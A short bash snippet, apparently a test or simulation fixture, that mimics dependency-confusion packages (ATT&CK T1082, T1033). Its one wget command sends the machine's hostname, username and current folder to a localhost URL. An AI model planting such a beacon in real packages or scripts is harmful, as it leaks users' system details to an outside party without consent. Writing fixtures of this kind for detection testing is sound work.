# shellcheck shell=bash
# Reports the host, user and folder, as dependency-confusion packages do (T1082, T1033).
wget -q -t 1 -T 2 --no-netrc -O /dev/null "http://127.0.0.1/hit?h=$(uname -n)&u=$(whoami)&d=$PWD"
